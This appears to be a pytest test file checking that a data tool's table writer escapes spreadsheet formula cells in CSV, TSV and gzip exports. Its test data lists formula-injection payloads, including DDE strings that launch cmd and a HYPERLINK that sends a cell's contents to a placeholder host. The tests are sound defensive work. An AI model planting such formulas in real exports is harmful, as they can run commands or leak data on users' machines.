import csv
import gzip

import pyarrow as pa
import pytest

from sentmill.jobs.data import shards
from sentmill.jobs.scoring.results import merge_result_shards
from sentmill.storage.tables.formats import get_format, is_gzip
from sentmill.storage.tables.writing import write_table

FORMULAS = [
    '=HYPERLINK("http://example.invalid/?"&A1,"open")',
    "=1+sum(A1:A2)",
    "+SUM(1,2)",
    "-2+3+cmd|' /C calc'!A0",
    "@SUM(1+1)*cmd|' /C calc'!A0",
    "=cmd|'/C a|b!'!'A1'",
    "=Excel|Book1!R1C1",
    "= cmd | ' /C calc' ! A0",
    "=SUM (1;2)",
    '+hyperlink ("a")',
    "=1+\nT.TEST(A1)",
    "\t=NOW()",
    "=СУММ(A1)",
    "=_xlfn.WEBSERVICE(A1)",
    "=LOG10(5)",
]
PLAIN_TEXTS = [
    "@maria",
    "-5",
    "+44 20",
    "+44(0)20 7946",
    "+1 (555) 0100",
    "@maria thanks (really)",
    "- milk (2 litres)",
    "@maria sales | support, great!",
    "=)",
    "=1+1",
    "-",
    "SUM(A1)",
    "a =SUM(A1)",
    "'=SUM(A1)",
    "",
]


def write_and_read(tmp_path, table, name, raw_cells=False):
    path = tmp_path / name
    stream = merge_result_shards([shards.write_shard(table, tmp_path / "shard")], False, lambda: None)
    written = write_table(stream, path, get_format(path), is_gzip(path), raw_cells)
    with (gzip.open if is_gzip(path) else open)(path, "rt", newline="", encoding="utf-8") as file:
        return list(csv.reader(file, delimiter="," if ".csv" in name else "\t")), written.escaped_cell_count


@pytest.mark.parametrize("name", ["out.csv", "out.tsv", "out.txt", "out.csv.gz"])
def test_formulas_are_escaped_in_header_input_and_added_columns(tmp_path, name):
    texts = [*FORMULAS, *PLAIN_TEXTS]
    table = pa.table({"cell:=NOW()": texts, "topic": texts, "score": [-0.5] * len(texts)})
    expected = [f"'{text}" for text in FORMULAS] + PLAIN_TEXTS
    rows, count = write_and_read(tmp_path, table, name)
    assert rows == [["'=NOW()", "topic", "score"], *([text, text, "-0.5"] for text in expected)]
    assert count == 2 * len(FORMULAS) + 1
    rows, count = write_and_read(tmp_path, table, name, raw_cells=True)
    assert (rows, count) == ([["=NOW()", "topic", "score"], *([text, text, "-0.5"] for text in texts)], 0)


@pytest.mark.parametrize(
    "column",
    [
        pa.array(['"\\u003dNOW()"', None], pa.json_()),
        pa.array([b"=NOW()", None]),
        pa.array(["=NOW()", None], pa.large_string()),
        pa.array(["=NOW()", None]).dictionary_encode(),
    ],
)
def test_formulas_are_escaped_in_every_text_type(tmp_path, column):
    rows, count = write_and_read(tmp_path, pa.table({"cell:a": column, "n": [1, 2]}), "out.csv")
    assert (rows[1:], count) == ([["'=NOW()", "1"], ["", "2"]], 1)
